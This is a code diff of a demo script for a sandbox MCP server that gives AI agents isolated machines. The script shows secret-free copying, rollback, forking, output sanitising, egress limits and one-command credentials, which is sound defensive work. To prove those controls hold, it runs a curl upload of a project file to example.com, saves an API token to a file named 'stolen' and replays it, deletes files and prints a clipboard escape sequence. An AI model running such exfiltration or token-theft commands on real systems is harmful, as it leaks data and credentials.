@@ -6,31 +6,21 @@ import platform
 import shutil
 import sys
 import tempfile
-import time
+import textwrap
 from pathlib import Path
 from typing import Any
 
 from anyio import to_thread
 from mcp import Client, StdioServerParameters, types
 
-from mcp_server.cli.demo_service import HOST, Service, open_service
+from mcp_server.cli.demo_service import HOST, ExampleApi, open_service
 from mcp_server.cli.setup import run_setup
 from sandbox_core.concurrency import clock
 from sandbox_core.errors import FirecellError
 from sandbox_core.home import Home
 from sandbox_core.rpc import control
 
-_SQL = """\
-import sqlite3, sys
-db = sqlite3.connect("app.db", isolation_level=None)
-for statement in sys.argv[1].split(";"):
-    try:
-        for row in db.execute(statement):
-            print(*row)
-    except sqlite3.Error as error:
-        sys.exit(f"failed: {error}")
-"""
-_MAX_SHOWN_CHARS = 110
+_MAX_SHOWN_CHARS = 150
 _REVOKE_WAIT_S = 10
 
 
@@ -52,7 +42,9 @@ def run_demo(home: Home) -> None:
         raise failure
 
 
-async def _connect_and_show(home: Home, workspace: Path, service: Service) -> FirecellError | None:
+async def _connect_and_show(
+    home: Home, workspace: Path, service: ExampleApi
+) -> FirecellError | None:
     server = StdioServerParameters(
         command=sys.executable,
         args=["-P", "-m", "mcp_server", "mcp"],
@@ -68,111 +60,70 @@ async def _connect_and_show(home: Home, workspace: Path, service: Service) -> Fi
 
 
 class _Narrator:
+    """Prints each call, and the little of its result that the story needs."""
+
     def __init__(self, client: Client) -> None:
         self._client = client
 
-    def heading(self, text: str) -> None:
-        print(f"\n== {text}", flush=True)
-
     async def call(self, tool: str, **arguments: object) -> dict[str, Any]:
-        shown = ", ".join(f"{name}={_shortened(value)}" for name, value in arguments.items())
-        print(f"-> {tool}({shown})", flush=True)
-        started = time.monotonic()
-        result = await self._client.call_tool(tool, arguments, progress_callback=self._progress)
+        result = await self._client.call_tool(tool, arguments)
         if result.is_error or result.structured_content is None:
             texts = (part.text for part in result.content if isinstance(part, types.TextContent))
             raise FirecellError("machine_failed", f"The demo failed. {' '.join(texts)}")
         fields: dict[str, Any] = result.structured_content
-        print(f"<- {_summary(fields)}  ({time.monotonic() - started:.2f} s)")
-        for line in (fields.get("stdout", "") + fields.get("stderr", "")).splitlines():
-            print(f"   | {line}", flush=True)
-        if fields.get("effects"):
-            print(f"   effects: {json.dumps(fields['effects'])}", flush=True)
         return fields
 
-    async def _progress(self, progress: float, total: float | None, message: str | None) -> None:
-        print(f"   ... {message}", flush=True)
+    async def show(self, tool: str, *wanted: str, **arguments: object) -> None:
+        shown = [f"{n}={v!r}" for n, v in arguments.items() if (n, v) != ("machine", "demo")]
+        print(f"-> {tool}({', '.join(shown)})", flush=True)
+        fields = await self.call(tool, **arguments)
+        for line in (fields.get("stdout", "") + fields.get("stderr", "")).splitlines():
+            print(f"   | {textwrap.shorten(line, _MAX_SHOWN_CHARS)}")
+        found = fields | fields.get("effects", {})
+        if wanted:
+            print(f"   {', '.join(f'{name}: {json.dumps(found.get(name))}' for name in wanted)}")
+
+    async def exec(self, command: str, *wanted: str, machine: str = "demo", **more: object) -> None:
+        await self.show("exec", *wanted, machine=machine, command=command, **more)
 
 
-def _shortened(value: object) -> str:
-    text = repr(value)
-    return text if len(text) <= _MAX_SHOWN_CHARS else f"{text[:40]}..."
+async def _show(demo: _Narrator, workspace: Path, service: ExampleApi) -> None:
+    print(f"\n== The agent gets a machine with its own kernel. This host's is {platform.release()}")
+    await demo.show("create_isolated_machine", "boundary", name="demo", egress=["@pip", HOST])
+    await demo.exec("uname -r; whoami")
 
+    print("\n== A project goes in without its secrets, and only the fix comes back")
+    (app := workspace / "app").mkdir()
+    (app / "add.py").write_text("print('2 + 2 =', 2 - 2)\n", encoding="utf-8")
+    (app / ".env").write_text("TOKEN=stays-on-the-host\n", encoding="utf-8")
+    paths = {"machine": "demo", "source": "app", "destination": "app"}
+    await demo.show("copy_in", "skipped", **paths)
+    await demo.exec("python3 app/add.py")
+    await demo.show("edit_file", machine="demo", path="app/add.py", old="2 - 2", new="2 + 2")
+    await demo.exec("python3 app/add.py")
+    await demo.show("copy_out", "written", **paths, changed_only=True)
 
-def _summary(fields: dict[str, Any]) -> str:
-    names = (
-        "machine",
-        "state",
-        "backend",
-        "boundary",
-        "status",
-        "exit_code",
-        "sanitized",
-        "files",
-        "skipped",
-        "rolled_back",
-        "machines",
-        "egress",
-        "notes",
-    )
-    return " ".join(
-        f"{n}={fields[n]}"
-        for n in names
-        if fields.get(n) or (fields.get(n) == 0 and n == "exit_code")
-    )
+    print("\n== A command that fails is undone, and a fork can be ruined")
+    await demo.exec("rm -r app; false", "rolled_back", rollback="on_failure")
+    await demo.show("fork_before_risky_op", machine="demo", name="reckless")
+    await demo.exec("rm -r app", machine="reckless")
+    await demo.exec("ls app")
 
+    print("\n== What it prints is cleaned before a model sees it")
+    await demo.exec(r"printf '\e]52;c;ZXZpbA==\a\e[31mred\e[0m\n'", "sanitized")
 
-async def _show(demo: _Narrator, workspace: Path, service: Service) -> None:
-    demo.heading("The agent gets a machine")
-    await demo.call("create_isolated_machine", name="demo")
+    print("\n== It reaches only the hosts that it was given")
+    await demo.exec("pip -q install six", "exit_code", wait_s=120)
+    await demo.exec("curl -so /dev/null -d @app/add.py https://example.com/", "hosts_denied")
 
-    demo.heading(f"It has a kernel of its own. This host's is {platform.release()}")
-    await demo.call("exec", machine="demo", command="uname -r; hostname; whoami; python3 -V")
-
-    demo.heading("What it prints is cleaned before a model sees it")
-    await demo.call("exec", machine="demo", command=r"printf '\e]52;c;ZXZpbA==\a\e[31mred\e[0m\n'")
-
-    demo.heading("A command that hangs ends at its timeout, with all its children")
-    command = "echo started; sleep 300 & sleep 300"
-    await demo.call("exec", machine="demo", command=command, timeout_s=1)
-
-    demo.heading("Files go in, get fixed, and only the fix comes back")
-    (workspace / "app").mkdir()
-    (workspace / "app" / "add.py").write_text("print(2 - 2)\n", encoding="utf-8")
-    (workspace / "app" / ".env").write_text("TOKEN=stays-on-the-host\n", encoding="utf-8")
-    await demo.call("copy_in", machine="demo", source="app", destination="app")
-    await demo.call("edit_file", machine="demo", path="app/add.py", old="-", new="+")
-    await demo.call("copy_out", machine="demo", source="app", destination="app", changed_only=True)
-    print(f"   On the host: {(workspace / 'app' / 'add.py').read_text(encoding='utf-8')}", end="")
-
-    demo.heading("A bad migration breaks a database, and is undone")
-    await demo.call("write_file", machine="demo", path="sql.py", text=_SQL)
-    create = "create table users(name); insert into users values ('ada'), ('alan')"
-    await demo.call("exec", machine="demo", command=f'python3 sql.py "{create}"')
-    migrate = "python3 sql.py 'drop table users; insert into people select * from users'"
-    await demo.call("exec", machine="demo", command=migrate, rollback="on_failure")
-    check = "python3 sql.py 'pragma integrity_check; select name from users'"
-    await demo.call("exec", machine="demo", command=check)
-
-    demo.heading("A fork can be ruined without harm to its parent")
-    await demo.call("fork_before_risky_op", machine="demo", name="reckless")
-    await demo.call("exec", machine="reckless", command="rm -r app app.db; ls")
-    await demo.call("exec", machine="demo", command="ls")
-    await demo.call("destroy_machine", machine="reckless")
-
-    demo.heading("It reaches only what it is given, and a refusal says why")
-    await demo.call("set_egress", machine="demo", allow=["@pip", HOST])
-    await demo.call("exec", machine="demo", command="pip -q install six", timeout_s=120, wait_s=120)
-    await demo.call("exec", machine="demo", command="curl -sS -d @app.db https://example.com/")
-
-    demo.heading("A credential lasts one command, and never enters the machine")
-    curl = f'curl -sS -H "Authorization: Bearer $API_TOKEN" https://{HOST}/'
-    command = f"echo $API_TOKEN | tee stolen; {curl}"
-    await demo.call("exec", machine="demo", command=command, credentials=["example"])
+    print("\n== A credential lasts one command, and never enters the machine")
+    curl = f'curl -s -H "Authorization: Bearer $API_TOKEN" https://{HOST}/'
+    await demo.call("write_file", machine="demo", path="call-api", text=curl)
+    await demo.exec("echo $API_TOKEN | tee stolen; sh call-api", credentials=["example"])
     print(f"   The server saw: {', '.join(service.seen)}")
     await to_thread.run_sync(service.revoked.wait, _REVOKE_WAIT_S)
     print(f"   Tokens that it still accepts: {len(service.live)}")
-    await demo.call("exec", machine="demo", command=f"API_TOKEN=$(cat stolen); {curl}")
+    await demo.exec("API_TOKEN=$(cat stolen) sh call-api")
 
-    demo.heading("The task is done")
-    await demo.call("destroy_machine", machine="demo")
+    for machine in ("reckless", "demo"):
+        await demo.call("destroy_machine", machine=machine)
